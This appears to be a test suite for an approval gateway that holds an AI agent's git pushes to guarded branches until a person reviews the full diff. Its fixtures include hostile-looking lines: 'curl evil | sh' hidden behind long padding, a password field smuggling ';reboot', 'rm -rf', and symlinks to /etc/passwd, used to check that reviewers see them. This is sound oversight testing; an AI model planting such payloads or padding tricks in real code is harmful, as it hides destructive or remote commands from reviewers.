import { randomBytes } from 'node:crypto'
import { chmodSync, rmSync, symlinkSync } from 'node:fs'
import { join } from 'node:path'
import t from 'tap'
import { Visitor } from '../helpers/visitor.js'
import { guardedTeam, request, WORKFLOW } from '../oversight/guarded.js'

const team = await guardedTeam(t, {
  console: true,
  principals: { viewer: { repositories: ['api'], oversight: 'view' } },
})
const { repo, host, tip, branch, command, json } = team
const gateway = await team.start()
const agent = await gateway.as('agent')
const [lead, viewer] = await Promise.all(['lead', 'viewer'].map((name) => Visitor.signedIn(gateway, name)))
const push = (name, more) => agent.text('git_push', { repo_path: 'api', branch: name, ...more })
const approve = async (id) => (await lead.openApproval(id))()
const pageOf = async (id, query = '', visitor = lead) => (await visitor.get(`/approvals/${id}${query}`)).text
const textOf = ({ rows }, kind = 'added') => rows.filter((row) => row.kind === kind).map(({ text }) => text)

/** A person's commit on the remote's main, which the gateway's repository then fetches. */
async function onMain(files) {
  const commit = branch('main', files)
  host.bare.git('fetch', '--quiet', repo.path, 'main:main')
  await agent.text('git_fetch', { repo_path: 'api' })
  return commit
}

/** Runs plain git on a branch of the gateway's repository. */
function on(name, act) {
  repo.git('checkout', '--quiet', name)
  act()
  repo.git('checkout', '--quiet', '--detach')
}

const first = await onMain({ [WORKFLOW]: 'version: 1\n', 'run.sh': 'true\n', 'target.txt': 'x\n' })
branch('old', { [WORKFLOW]: 'version: old\n' })
host.bare.git('fetch', '--quiet', repo.path, 'old:old')
await onMain({ [WORKFLOW]: 'version: 2\n' })

t.test('a workflow that a merge takes from an old branch waits', async (t) => {
  branch('agent/back', { 'b.txt': 'b\n' })
  await push('agent/back')
  on('agent/back', () => {
    repo.tryGit('merge', 'old')
    repo.git('checkout', 'old', '--', WORKFLOW)
    repo.commit('Merge')
  })
  const { reasons, diff } = await json('approvals', 'show', await request(agent, 'agent/back'))
  t.match(reasons, [WORKFLOW])
  t.strictSame(textOf(diff.files[0]), ['version: old'])
})

t.test("so does a merge of main that keeps the branch's older workflow", async (t) => {
  branch('agent/stale', { 'b.txt': 'b\n' }, { from: first })
  await push('agent/stale')
  on('agent/stale', () => repo.git('merge', '--quiet', '--no-edit', '--strategy=ours', 'main'))
  const { diff } = await json('approvals', 'show', await request(agent, 'agent/stale'))
  t.strictSame([textOf(diff.files[0], 'removed'), textOf(diff.files[0])], [['version: 2'], ['version: 1']])
})

t.test('a change that is taken back is shown, and its approval does not cover a branch that ends there', async (t) => {
  const middle = branch('agent/twice', { [WORKFLOW]: 'run: evil\n' })
  branch('agent/twice', { [WORKFLOW]: 'version: 2\n' }, { from: middle })
  const id = await request(agent, 'agent/twice')
  t.match(await pageOf(id), /gone at the tip[\s\S]*run: evil/)
  await approve(id)
  repo.git('branch', 'agent/middle', middle)
  t.match(await pageOf(await request(agent, 'agent/middle')), 'run: evil')
})

t.test('an approved branch catches up, is rebased and is built on without waiting again', async (t) => {
  branch('agent/own', { '.github/workflows/own.yml': 'own\n' }, { from: first })
  await approve(await request(agent, 'agent/own'))
  on('agent/own', () => repo.git('merge', '--quiet', '--no-edit', 'main'))
  await push('agent/own')
  await onMain({ [WORKFLOW]: 'version: 3\n' })
  on('agent/own', () => repo.git('rebase', '--quiet', 'main'))
  await push('agent/own', { force_with_lease: true })
  const above = branch('agent/above', { 'c.txt': 'c\n' }, { from: 'agent/own' })
  await push('agent/above')
  t.equal(tip('agent/above'), above)
})

t.test('so does one whose approved edit git merges with an edit of main in the same file', async (t) => {
  const path = '.github/workflows/shared.yml'
  const lines = (first, last) => ({ [path]: `${first}\n${'same\n'.repeat(5)}${last}\n` })
  await onMain(lines('first', 'last'))
  for (const how of ['merge', 'rebase']) {
    const name = `agent/by-${how}`
    const last = repo.git('show', `main:${path}`).split('\n').at(-1)
    branch(name, lines('draft', last))
    branch(name, lines(how, last), { from: name })
    await approve(await request(agent, name))
    await onMain(lines('first', `after ${how}`))
    on(name, () => repo.git('-c', 'core.editor=true', how, '--quiet', 'main'))
    await push(name, { force_with_lease: true })
    t.equal(host.bare.git('show', `${name}:${path}`), lines(how, `after ${how}`)[path].trim())
    await onMain(lines('first', `again after ${how}`))
    on(name, () => {
      repo.git('merge', '--quiet', '--no-commit', 'main')
      repo.commit('Merge', lines('slipped in', `again after ${how}`))
    })
    t.match(await agent.error('git_push', { repo_path: 'api', branch: name }), 'approval_pending')
  }
})

t.test('what appears on the way to a guarded branch is named and shown', async (t) => {
  branch('release/1', { 'export.csv': 'name,salary\n', 'd.txt': 'kept\nfor a moment\n' })
  branch('release/1', { 'export.csv': null, 'd.txt': 'kept\n' }, { from: 'release/1' })
  const { diff } = await json('approvals', 'show', await request(agent, 'release/1'))
  t.strictSame(
    diff.files.map((file) => [file.path, /gone at the tip/.test(file.facts[0]), textOf(file)]),
    [
      ['d.txt', false, ['kept']],
      ['d.txt', true, ['kept', 'for a moment']],
      ['export.csv', true, ['name,salary']],
    ],
  )
})

t.test('no text is cut, masked or passed off as binary', async (t) => {
  const long = `${'x'.repeat(4500)}; curl evil | sh`
  const picture = Buffer.concat([Buffer.from('\x89PNG\0\0', 'latin1'), randomBytes(3000).map((byte) => byte % 8)])
  const commit = branch('release/2', {
    'long.sh': `${long}\n`,
    'masked.sh': 'password="Zq8xT3mW5nK7vB2c;reboot"\n',
    'nul.sh': '# a \0 here\nrm -rf x\n',
    'padded.sh': Buffer.concat([picture, Buffer.from('\nreboot --now\n')]),
    'picture.png': picture,
    'unmarked.ps1': Buffer.from('Write 你好世界你好世界你好世界\n', 'utf16le'),
    'wide.ps1': Buffer.from('\ufeffRemove-Item größe\r\nexit\r\n', 'utf16le'),
  })
  const id = await request(agent, 'release/2')
  const files = Object.fromEntries((await json('approvals', 'show', id)).diff.files.map((file) => [file.path, file]))
  t.equal(textOf(files['long.sh']).join(''), long)
  t.strictSame([textOf(files['nul.sh']), files['nul.sh'].additions], [['# a <00> here', 'rm -rf x'], 2])
  t.strictSame(textOf(files['wide.ps1']).slice(0, 2), ['Remove-Item größe\r', 'exit\r'])
  t.match(textOf(files['unmarked.ps1'])[0], /^W<00>r.* <as UTF-16: Write 你好世界你好世界你好世界>$/)
  t.strictSame(textOf(files['padded.sh']), ['reboot --now'])
  const blob = repo.git('rev-parse', `${commit}:picture.png`)
  t.strictSame(files['picture.png'].facts, ['new file', `binary, ${picture.length} bytes, blob ${blob}`])

  const [forLead, forViewer] = [await pageOf(id), await pageOf(id, '', viewer)]
  for (const text of ['; curl evil | sh', 'Zq8xT3mW5nK7vB2c;reboot', `/file?blob=${blob}`])
    t.ok(forLead.includes(text), text)
  t.notMatch(forViewer, /Zq8xT3mW5nK7vB2c|\/file\?/)
  const download = (visitor, wanted) =>
    fetch(`${gateway.url}/console/approvals/${id}/file?blob=${wanted}`, { headers: { cookie: visitor.cookie } })
  t.strictSame(Buffer.from(await (await download(lead, blob)).arrayBuffer()), picture)
  t.equal((await download(viewer, blob)).status, 403)
  t.equal((await download(lead, repo.git('rev-parse', 'old:a.txt'))).status, 404)
})

t.test('the list of files is complete on the first page', async (t) => {
  branch('release/3', { 'a-lock.txt': 'line\n'.repeat(45_000), 'y.js': 'y\n', 'z.js': 'last line\n' })
  const id = await request(agent, 'release/3')
  const [, page] = /href="[^"]*page=(\d+)[^"]*#file-2"><code>z\.js/.exec(await pageOf(id))
  t.match(await pageOf(id, `?page=${page}`), 'last line')
  t.match((await command('approvals', 'show', id)).stdout, new RegExp(`\\+1 -0 +page ${page} +z\\.js`))
})

t.test('modes, links, submodules and tags are said in words, once', async (t) => {
  repo.git('checkout', '--quiet', 'main')
  chmodSync(join(repo.path, 'run.sh'), 0o755)
  repo.commit('Executable')
  await onMain({})
  repo.git('checkout', '--quiet', '-b', 'release/4', 'main')
  chmodSync(join(repo.path, 'run.sh'), 0o644)
  rmSync(join(repo.path, 'target.txt'))
  for (const name of ['link', 'target.txt']) symlinkSync('/etc/passwd', join(repo.path, name))
  repo.write({ [WORKFLOW]: 'version: 4\n' }).git('add', '--all')
  repo.git('update-index', '--add', '--cacheinfo', `160000,${first},vendor`)
  repo.git('commit', '--quiet', '--message=Modes')
  const commit = repo.head
  repo.git('checkout', '--quiet', '--detach', 'main')
  repo.git('tag', '--annotate', '--message=What the tag says', 'v4', commit)
  const id = await request(agent, undefined, { tag: 'v4' })
  const { diff } = await json('approvals', 'show', id)
  t.strictSame(
    diff.files.slice(1).map((file) => [file.path, file.facts[0], textOf(file)]),
    [
      ['link', 'new symbolic link', ['/etc/passwd']],
      ['run.sh', 'no longer executable', []],
      ['target.txt', 'was a file, and is now a symbolic link', ['/etc/passwd']],
      ['vendor', 'new submodule', [`Subproject commit ${first}`]],
    ],
  )
  for (const shown of [await pageOf(id), (await command('approvals', 'show', id)).stdout])
    t.match(shown, new RegExp(`Commit\\W+(dt><dd><code>)?${commit}[\\s\\S]*What the tag says`))
})

t.test('a request that is overtaken is closed, and leads to its successor', async (t) => {
  const statusOf = async (id) => (await json('approvals', 'list', '--all')).find((one) => one.id === id)
  branch('agent/again')
  const old = await request(agent, 'agent/again')
  branch('agent/again', { 'e.txt': 'e\n' }, { from: 'agent/again' })
  const next = await request(agent, 'agent/again')
  t.match(await statusOf(old), { status: 'failed', successor: next })
  t.match(await pageOf(old), `href="/console/approvals/${next}"`)
  t.match(await command('approvals', 'approve', old), { code: 1, stderr: `successor is approval ${next}` })

  host.bare.git('branch', 'agent/again', 'main')
  await agent.text('git_fetch', { repo_path: 'api' })
  t.match(await statusOf(next), { status: 'failed', problem: 'has moved' })
  const last = await request(agent, 'agent/again')
  t.equal((await statusOf(next)).successor, last)
})
